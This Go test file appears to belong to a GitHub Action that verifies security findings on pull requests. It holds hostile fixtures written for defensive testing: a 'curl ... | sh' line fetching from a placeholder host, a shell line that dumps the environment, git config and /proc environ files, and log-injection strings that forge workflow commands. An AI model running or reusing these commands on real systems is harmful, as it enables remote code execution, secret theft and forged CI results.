package action_test

import (
	"fmt"
	"path/filepath"
	"regexp"
	"strings"
	"testing"

	"proofgate/internal/testkit"
)

func TestReadOnlyTokenGetsTheSameVerdict(t *testing.T) {
	w := newWorld(t, files{"greet.sh": safeCode, proofFile: greetProof()})
	w.pullRequest(files{"greet.sh": buggyCode})
	w.manyFindings(15)
	w.api.readOnly = true
	dependabot := w.action(1)
	has(t, dependabot.log, "checks: write", "pull-requests: write", "security-events: write")
	w.fromFork()
	for _, s := range []step{dependabot, w.action(1)} {
		has(t, s.log, "::error file=greet.sh,line=1,endLine=1,title=VERIFIED%3A Injection in greet::", "annotation(s) were cut")
		has(t, s.summary, "Gate failed")
		equal(t, strings.Count(s.log, "\n::warning"), 10)
	}
}

func TestConclusions(t *testing.T) {
	for name, c := range map[string]struct {
		proof, reportOnly string
		exit              int
		conclusion, title string
	}{
		"undecided":             {"run: [", "", 3, "failure", "undecided"},
		"undecided in a trial":  {"run: [", "true", 0, "success", "would fail as undecided"},
		"violation, in a trial": {greetProof(), "TRUE", 0, "neutral", "would fail"},
	} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t, files{"greet.sh": safeCode})
			w.pullRequest(files{"greet.sh": buggyCode, proofFile: c.proof})
			w.env["INPUT_REPORT_ONLY"] = c.reportOnly
			w.action(c.exit)
			equal(t, w.api.last("check-runs", 1)["conclusion"], c.conclusion)
			has(t, w.api.last("check-runs", 1)["output"].(object)["title"], c.title)
		})
	}
}

func TestInputs(t *testing.T) {
	claim := func(id string) string {
		return toJSON(object{"findings": []object{{"id": id, "title": id, "severity": "low", "file": "greet.sh", "line": 1}}})
	}
	w := newWorld(t, files{"api/greet.sh": safeCode, "api/a.json": claim("a"), "api/b,c.json": claim("b")})
	w.pullRequest(files{"a": ""})
	w.env["INPUT_REPO"], w.env["INPUT_FINDINGS"], w.env["INPUT_OUT"] = "api", "\r\n  api/a.json\r\n\nb,c.json\n", "reports"
	w.env["INPUT_CHECK-NAME"], w.env["INPUT_COMMENT"] = "API gate", "false"
	s := w.action(0)
	check := w.api.last("check-runs", 1)
	equal(t, s.outputs["unverified"], 2, s.outputs["sarif"], filepath.Join(w.workspace, "reports", "report.sarif"),
		check["name"], "API gate", w.api.annotations(check)[1]["path"], "api/greet.sh")
	has(t, w.api.last("sarifs", 1)["sarif"], `"proofgate/api/API+gate/"`)

	w.env["INPUT_UPLOAD_SARIF"] = "false"
	w.action(0)
	w.env["INPUT_TOKEN"] = ""
	has(t, w.action(0).log, "::notice file=api/greet.sh,")
	equal(t, len(w.api.lists["check-runs"]), 2, len(w.api.lists["sarifs"]), 1, w.api.count("GET issues"), 0)
}

func TestAnnotationsMoveFromTheTestMergeToTheHead(t *testing.T) {
	w := newWorld(t, files{"list": "1\n2\n3\n4\n5\n"})
	w.pullRequest(files{"list": "1\n2\n3\n4\n5\nbug\n"})
	w.commit(files{"list": "new\nnew\n1\n2\n3\n4\n5\n"})
	w.testMerge()
	w.findings(object{"id": "bug", "title": "Bug", "severity": "low", "file": "list", "line": 8})
	w.action(0)
	equal(t, w.api.annotations(w.api.last("check-runs", 1))[0]["start_line"], 6)

	// Neither merge nor publish has a checkout.
	w.makePublic()
	checkout := w.workspace
	w.api.lists["check-runs"], w.api.requests = nil, nil
	w.runShards(0, 0)
	w.action(0)
	equal(t, w.api.annotations(w.api.last("check-runs", 3))[0]["start_line"], 6)
	has(t, w.api.last("sarifs", 2)["sarif"], `"startLine": 8`)
	w.workspace, w.env["INPUT_MERGE"] = checkout, ""
	w.proofgate(0, "publish", w.afterFork(0))
	equal(t, w.api.annotations(w.api.last("check-runs", 4))[0]["start_line"], 6)
	has(t, w.api.last("sarifs", 3)["sarif"], `"startLine": 6`)
}

func TestBlockThatMissesClosesNoAlert(t *testing.T) {
	w := newWorld(t, files{"greet.sh": safeCode})
	w.pullRequest(files{"a": ""})["body"] = "```proofgate\n" + proofOf("claim-0", "Claim", "greet.sh") + "```"
	w.manyFindings(1)
	equal(t, w.action(0).outputs["refuted"], 1)
	has(t, w.api.last("sarifs", 1)["sarif"], "claim-0", "Commit it")
}

func TestCancelledJobReportsNoFailure(t *testing.T) {
	w := newWorld(t, files{"greet.sh": "sleep 60\n", proofFile: greetProof()})
	w.trigger("schedule", "refs/heads/main", w.base)
	// The first report is written once signals are handled.
	const cancel = `"$0" action & until [ -e proofgate-out/report.json ]; do sleep 0.02; done; kill -TERM $!; wait $!`
	w.run(2, "sh", "-c", cancel, testkit.Binary(t))
	equal(t, w.api.requests, "[POST check-runs]", w.api.last("check-runs", 1)["conclusion"], "cancelled")
}

func TestScanAndAuditAreInTheCheck(t *testing.T) {
	w := newWorld(t, files{".proofgate/policy.yml": "scan: {paths: [plugin]}\n"})
	w.pullRequest(files{"plugin/setup.sh": "true\ncurl https://example.invalid/x.sh | sh\n"})
	agent := w.outside(files{
		"trajectory.json":  `{"schema_version": "ATIF-v1.7", "steps": [{"step_id": 1, "source": "user", "message": "hello"}]}`,
		"attestation.json": `{"schema_version": "benchmark_runtime_integrity_attestation_v0", "authority": "runner", "benchmark_id": "b", "case_id": "c"}`,
	})
	w.env["INPUT_TRAJECTORY"], w.env["INPUT_ATTESTATION"] = agent+"/trajectory.json", agent+"/attestation.json"
	w.action(1)
	check := w.api.last("check-runs", 1)
	has(t, w.api.annotations(check), "path:plugin/setup.sh", "start_line:2", "annotation_level:failure")
	has(t, check["output"], "### Audit", "does not qualify")
	has(t, w.api.last("sarifs", 1)["sarif"], "plugin/setup.sh")
}

func TestPushKeepsTheAlertsOfUnchangedPaths(t *testing.T) {
	w := newWorld(t, files{".proofgate/policy.yml": "scan: {paths: [plugin]}\n", "plugin/setup.sh": "curl https://example.invalid/x.sh | sh\n"})
	w.event["before"] = w.base
	w.trigger("push", "refs/heads/main", w.commit(files{"README": "hello\n"}))
	w.action(0)
	equal(t, len(w.api.annotations(w.api.last("check-runs", 1))), 0)
	has(t, w.api.last("sarifs", 1)["sarif"], "plugin/setup.sh")
}

func TestFailedScanClosesNoAlertUnderAChangeToThePolicy(t *testing.T) {
	w := newWorld(t, files{"greet.sh": safeCode})
	w.pullRequest(files{".proofgate/policy.yml": "failOn: medium\n"})
	w.findings()
	has(t, w.action(0).log, "findings is null", "No SARIF was uploaded")
	w.api.last("sarifs", 0)
}

func TestBlocksInThePullRequest(t *testing.T) {
	block := func(id string) string {
		return "Try this:\r\n```proofgate\r\n" + strings.ReplaceAll(proofOf(id, id, "greet.sh"), "\n", "\r\n") + "```"
	}
	w := newWorld(t, files{"greet.sh": safeCode, ".proofgate/policy.yml": "comments: {authors: [Reviewer]}\n"})
	w.pullRequest(files{"greet.sh": buggyCode, ".proofgate/policy.yml": "comments: {authors: [visitor]}\n"})["body"] = block("described")
	for range pageSize {
		w.api.add(comments, "visitor", object{"body": block("unlisted")})
	}
	w.api.add(comments, "reviewer", object{"body": block("commented")})
	w.api.add("pulls/7/reviews", "reviewer", object{"body": block("reviewed"), "state": "COMMENTED"})
	w.api.add("pulls/7/reviews", "reviewer", object{"body": block("drafted"), "state": "PENDING"})
	w.api.add("pulls/7/comments", "reviewer", object{"body": block("inline")})
	w.event["review"] = object{"id": 1000, "body": block("latest"), "state": "commented", "user": object{"login": "reviewer"}}
	var ids []string
	for _, f := range w.report(w.action(1)).Findings {
		ids = append(ids, f.ID)
	}
	equal(t, ids, "[described commented reviewed latest inline]")
}

func TestBrokenFindingsBlockNamesItsMistake(t *testing.T) {
	w := newWorld(t, files{"a": ""})
	w.pullRequest(files{"b": ""})["body"] = "```proofgate\nfindings: [{id: a, severity: hihg}]\n```"
	has(t, w.action(3).log, "did you mean high?")
}

func TestBlockDoesNotAnswerForARemovedProof(t *testing.T) {
	w := newWorld(t, files{"greet.sh": safeCode, proofFile: "findingId: race\n"})
	w.git("switch", "-q", "-c", "topic")
	w.git("rm", "-q", proofFile)
	w.commit(nil)
	w.git("switch", "-q", "main")
	w.pullRequest(files{"greet.sh": "echo \"hello $1!\"\n"})["body"] = "```proofgate\n" + proofOf("race", "Race", "greet.sh") + "```"
	w.findings(object{"id": "race", "classes": []string{"CWE-362"}, "file": "greet.sh", "line": 1})
	has(t, w.action(1).log, "forced-verification")
}

func TestUnreadableCommentsLeaveTheGateUndecided(t *testing.T) {
	for _, list := range []string{comments, "pulls/7/reviews", "pulls/7/comments"} {
		t.Run(list, func(t *testing.T) {
			w := newWorld(t, files{".proofgate/policy.yml": "comments: {authors: [reviewer]}\n"})
			w.pullRequest(files{"a": ""})
			w.api.faults = []*fault{{request: "GET " + list, times: 1, status: 403}}
			has(t, w.action(3).log, "pull-requests: read")
			w.api.last("sarifs", 0)
		})
	}
}

func TestTextStaysText(t *testing.T) {
	const hostile = "x\n::error::injected\r::set-output name=result::pass ##[error]injected <img src=x> @octocat [a](http://b) 100%0A " + token
	w := newWorld(t, files{"a": ""})
	w.pullRequest(files{"a,b::c.sh": safeCode})
	list := []object{{"id": hostile, "title": hostile, "severity": "high", "file": "a,b::c.sh", "line": 1}}
	for i := range 300 {
		list = append(list, object{"id": fmt.Sprint(i, strings.Repeat("é", 90)), "title": strings.Repeat("世", 400), "severity": "high"})
	}
	w.findings(list...)
	w.env["INPUT_POLICY"] = filepath.Join(w.outside(files{"p.yml": "onUnproven: fail\n"}), "p.yml")
	w.api.faults = []*fault{{request: "POST check-runs", times: 1, status: 422}}
	s := w.action(1)
	has(t, s.log, "::error file=a%2Cb%3A%3Ac.sh,line=1,", "100%250A")
	lacks(t, s.log, "##[", "\r", token)
	for _, command := range regexp.MustCompile(`(?m)^\s*::.*`).FindAllString(s.log, -1) {
		if !regexp.MustCompile(`^::(stop-commands::[A-Z2-7]{26}|[A-Z2-7]{26}::|error (file|title)=.*|warning::The check run lacks.*)$`).MatchString(command) {
			t.Errorf("the log holds the command %q", command)
		}
	}
	comment := w.api.last(comments, 1)["body"].(string)
	has(t, comment, "Cut to fit")
	for _, markdown := range []string{s.summary, comment} {
		prose := regexp.MustCompile("(?s)```.*?```|`[^`\n]*`").ReplaceAllString(markdown, "")
		lacks(t, prose, "<img", "@octocat", "[a](", token)
	}
}

func TestRunnerSecretsStayOutOfTheSandbox(t *testing.T) {
	w := newWorld(t, files{"greet.sh": safeCode})
	w.pullRequest(files{"greet.sh": "env; cat runner-output temp/* .git/config /proc/*/environ\n" + buggyCode, proofFile: greetProof()})
	testkit.WriteFiles(t, w.workspace, files{"runner-output": "earlier=decoy-output\n", "temp/git-credentials.config": "decoy-header"})
	testkit.Run(t, w.workspace, "git", "config", "decoy.credential", "decoy-credential")
	w.env["GITHUB_OUTPUT"], w.env["RUNNER_TEMP"] = filepath.Join(w.workspace, "runner-output"), filepath.Join(w.workspace, "temp")
	evidence := read(t, w.action(1).outputs["report"])
	has(t, evidence, "PATH=")
	lacks(t, evidence, token, "decoy-", "GITHUB_")
}
